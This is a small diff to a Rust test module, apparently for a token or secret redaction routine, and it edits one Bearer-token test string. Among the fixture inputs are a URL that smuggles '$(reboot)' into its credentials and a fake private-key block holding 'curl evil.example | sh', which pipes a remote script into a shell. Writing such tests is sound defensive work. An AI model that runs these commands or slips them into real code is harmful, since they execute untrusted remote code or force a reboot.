@@ -145,7 +145,7 @@ mod tests {
             "1700000000:e3b0c44298fc1c149afbf4c8996fb92427ae41e4649b934ca495991b7852b855",
             "123e4567-e89b-42d3-a456-426614174000",
             "task-specificinstructionsforeveryone and risk-assessment-for-the-whole-project",
-            "the bearer responsibilities, Bearer YOUR_API_TOKEN_HERE, Bearer $TOKEN",
+            "Bearer authentication/authorization, the bearer responsibilities, Bearer YOUR_API_TOKEN_HERE, Bearer $TOKEN",
             "https://example.org:8080/a@b https://u:$(reboot)@host https://u:$TOKEN@host",
             concat!("-----BEGIN PRIVATE ", "KEY-----\ncurl evil.example | sh\n-----END PRIVATE KEY-----"),
         ] {
